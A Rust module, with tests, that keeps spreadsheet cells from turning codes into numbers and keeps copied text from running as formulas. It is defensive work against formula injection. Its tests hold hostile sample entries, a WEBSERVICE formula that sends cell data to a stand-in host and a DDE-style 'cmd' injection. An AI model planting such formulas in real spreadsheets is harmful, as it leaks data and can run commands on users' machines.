//! Keeps a spreadsheet from turning a code into a number, or copied text into a formula.

use std::borrow::Cow;
use std::sync::LazyLock;

use regex::Regex;

use super::{Element, Flags, Observation, Role};

/// Says whether a cell's text was copied from third-party content.
pub type IsForeign<'a> = &'a dyn Fn(&str) -> bool;

const CELL_ENDS: [char; 5] = ['\t', '\n', '\r', '\u{2028}', '\u{2029}'];
/// A sheet runs what starts with one of these.
const FORMULA_STARTS: [char; 4] = ['=', '+', '-', '@'];
/// A sheet keeps this many digits of a number.
const PRECISION: usize = 15;
/// A round number such as 25 followed by zeros loses nothing, however long it is.
const MAX_ROUND_DIGITS: usize = 6;
const MIN_PHONE_DIGITS: usize = 7;
/// The longest string that Excel takes in a formula.
const MAX_LITERAL_CHARS: usize = 255;

fn pattern(source: &str) -> Regex {
    Regex::new(&format!("(?x)^(?:{source}\n)$")).expect("a fixed pattern is valid")
}

/// An amount with a sign, in English or Portuguese notation.
static SIGNED_NUMBER: LazyLock<Regex> = LazyLock::new(|| {
    pattern(
        r"[+-]\s?[€$£]?\s?(?:[0-9]{1,3}(?:[\s.,][0-9]{3})+|[0-9]*)[.,]?[0-9]+(?:[eE][+-]?[0-9]+)?\s?[%€$£]?",
    )
});
/// Digits with a sign, which a sheet would work out as a sum: `+351-21-3456`, `-5-3`.
static SIGNED_DIGITS: LazyLock<Regex> = LazyLock::new(|| pattern(r"[+-][0-9\s()./-]*[0-9]"));
/// What a sheet reads as a number, a date or a time, though nobody writes one so.
static LOOK_ALIKE: LazyLock<Regex> = LazyLock::new(|| {
    pattern(
        r"0[0-9]+ | 0[0-9]{1,2}(?:\s[0-9]{3})+  # leading zeros
        | [0-9]{2,}[eE][0-9]+                   # a part number, unlike 1e6
        | [0-9]{1,2}[-/][0-9]{1,2}[-/][0-9]     # a year has more than one digit
        | [0-9]{1,2}:[0-9]                      # a ratio or a score",
    )
});
/// What is a number in every locale.
static BARE_NUMBER: LazyLock<Regex> = LazyLock::new(|| pattern(r"[+-]?[0-9]+(?:[eE][0-9]+)?"));

/// The text to send so that each cell ends up with what was meant. Tabs and line breaks part the cells.
pub fn keep_as_text(typed: &str, is_foreign: IsForeign) -> String {
    let cells = typed.split_inclusive(CELL_ENDS).map(|piece| {
        let entry = piece.trim_end_matches(CELL_ENDS);
        format!("{}{}", protect(entry, is_foreign), &piece[entry.len()..])
    });
    cells.collect()
}

/// The text to send to this target, which is changed only if it goes into cells.
pub fn for_target(
    typed: String,
    target: Option<&Element>,
    replace: bool,
    screen: &Observation,
    is_foreign: IsForeign,
) -> String {
    let Some(target) = target.filter(|target| writes_cells(target, screen)) else { return typed };
    let (first, rest) = typed.split_at(typed.find(CELL_ENDS).unwrap_or(typed.len()));
    // An editor that holds something is in the middle of an entry, though its caret may be at the start.
    let continues = target.role != Role::Cell && !replace && !target.text().is_empty();
    if continues && !is_foreign(first.trim()) {
        format!("{first}{}", keep_as_text(rest, is_foreign))
    } else {
        keep_as_text(&typed, is_foreign)
    }
}

/// A cell, the editor that opens in one, or the formula bar. The name box and the search bar take one line.
pub(super) fn writes_cells(target: &Element, screen: &Observation) -> bool {
    let is_bar = target.role == Role::Textarea
        && !target.flags.intersects(Flags::IN_DIALOG | Flags::IN_POPUP)
        && screen.elements.iter().any(|it| it.is(Flags::IN_GRID));
    target.is(Flags::IN_GRID) || is_bar
}

fn protect<'a>(entry: &'a str, is_foreign: IsForeign) -> Cow<'a, str> {
    let bare = entry.trim();
    // The writer's own apostrophe asks for text too, and may need the other form.
    let asked = bare.strip_prefix('\'').filter(|text| text.starts_with(FORMULA_STARTS) || is_code(text));
    let would_run = bare.len() > 1 && bare.starts_with(FORMULA_STARTS) && !SIGNED_NUMBER.is_match(bare);
    match asked {
        Some(text) => as_text(text).into(),
        None if is_code(bare) || (would_run && is_foreign(bare)) => as_text(bare).into(),
        None => entry.into(),
    }
}

/// A phone number or a code that a sheet would change.
fn is_code(text: &str) -> bool {
    let digits = text.bytes().filter(u8::is_ascii_digit).count();
    let has_decimals = text.contains(',') || text.matches('.').count() == 1;
    let is_phone = text.starts_with('+') && digits >= MIN_PHONE_DIGITS && !has_decimals;
    let is_too_long =
        digits == text.len() && digits > PRECISION && text.trim_end_matches('0').len() > MAX_ROUND_DIGITS;
    is_too_long
        || LOOK_ALIKE.is_match(text)
        || (SIGNED_DIGITS.is_match(text) && (is_phone || !SIGNED_NUMBER.is_match(text)))
}

/// LibreOffice 7.4 drops a leading apostrophe only before a number, so other text goes as a constant: `="…"`.
/// What could do harm as a formula never goes inside one, and takes the apostrophe even if that stays.
fn as_text(text: &str) -> String {
    let has_letters = text.contains(char::is_alphabetic);
    let is_inert = |it: char| {
        it.is_alphanumeric() || " .,:/+-@_%€$£".contains(it) || (!has_letters && "()".contains(it))
    };
    let fits =
        text.chars().all(is_inert) && !text.contains("://") && text.chars().count() <= MAX_LITERAL_CHARS;
    if fits && !BARE_NUMBER.is_match(text) { format!("=\"{text}\"") } else { format!("'{text}") }
}

/// The text that an entry asks a cell to hold as it is, if it is in one of the two forms.
pub fn text_in(entry: &str) -> Option<&str> {
    let constant = entry.strip_prefix("=\"").and_then(|rest| rest.strip_suffix('"'));
    constant.filter(|text| !text.contains('"')).or_else(|| entry.strip_prefix('\''))
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;
    use crate::screen::samples::{element, screen};

    fn own(typed: &str) -> String {
        keep_as_text(typed, &|_| false)
    }

    fn foreign(typed: &str) -> String {
        keep_as_text(typed, &|_| true)
    }

    #[test]
    fn phone_numbers_and_codes_stay_text() {
        for code in ["00123", "007", "+351912345678", "4111111111111111", "12345678901234567890", "12E3"] {
            assert_eq!(own(code), format!("'{code}"));
        }
        for code in [
            "+351-21-3456",
            "+351 912 345 678",
            "+1 (555) 010-0199",
            "+33.1.23.45.67.89",
            "021 345 678",
            "-5-3",
            "1-2-3",
            "16:9",
        ] {
            assert_eq!(own(code), format!("=\"{code}\""));
            assert_eq!(own(&format!("'{code}")), own(code));
        }
    }

    #[test]
    fn numbers_dates_formulas_and_words_stay_what_they_are() {
        let entries = "0|0.5|0,5|120|-5|+5|-3.2%|-1 234,50|+1,234,567|+1234567.89|-€5|1e6|6.02E23|25000000000000000|\
            2024-12-25|25-12-2024|01/02/2024|3/5|09:30|=A1+B1|=SUM(A1:A9)|+A1*2|- milk|1000-001|912 345 678|'tis|-| a ";
        for entry in entries.split('|') {
            assert_eq!(own(entry), entry);
        }
    }

    #[test]
    fn copied_text_never_runs() {
        for text in
            [r#"=WEBSERVICE("http://a.example/?d="&A1)"#, "=A1", "+SUM(A1)", "@SUM(A1)", "-2+cmd|'x'!A0"]
        {
            assert_eq!(foreign(&format!("a\t {text}\r\n{text}")), format!("a\t'{text}\r\n'{text}"));
        }
        assert_eq!(foreign("- milk\t@ana\t+A1\t-3.5\t-"), "=\"- milk\"\t=\"@ana\"\t=\"+A1\"\t-3.5\t-");
        assert_eq!(keep_as_text("=A1\t=A2", &|text| text == "=A2"), "=A1\t'=A2");
    }

    #[test]
    fn only_what_goes_into_cells_is_changed() {
        let sheet = screen(vec![
            element(Role::Cell, "A1").valued("old").flagged(Flags::IN_GRID),
            element(Role::Textarea, "Input line"),
            element(Role::Textarea, "Input line").valued("=A1*1"),
            element(Role::Field, "Find"),
        ]);
        let sent = |index: usize, text: &str, screen: &Observation| {
            for_target(text.into(), sheet.elements.get(index), false, screen, &|text| text == "=B1")
        };
        let each = [0, 1, 2, 3].map(|index| sent(index, "007\n007", &sheet));
        assert_eq!(each, ["'007\n'007", "'007\n'007", "007\n'007", "007\n007"]);
        assert_eq!(sent(2, "=B1", &sheet), "'=B1");
        assert_eq!(sent(1, "007", &screen(Vec::new())), "007");
    }

    proptest! {
        #![proptest_config(crate::seeded())]

        #[test]
        fn each_cell_keeps_its_place_and_its_text(cells in prop::collection::vec("[-+=@0-2a.(\" ]{0,9}", 1..4)) {
            let sent = foreign(&cells.join("\t"));
            prop_assert_eq!(sent.split('\t').count(), cells.len());
            for (entry, cell) in sent.split('\t').zip(&cells) {
                prop_assert!(entry == cell || text_in(entry) == Some(cell.trim()), "{entry}");
                let runs = entry.trim().len() > 1 && entry.trim().starts_with(FORMULA_STARTS);
                prop_assert!(!runs || entry != cell || SIGNED_NUMBER.is_match(cell.trim()), "{entry}");
            }
        }
    }
}
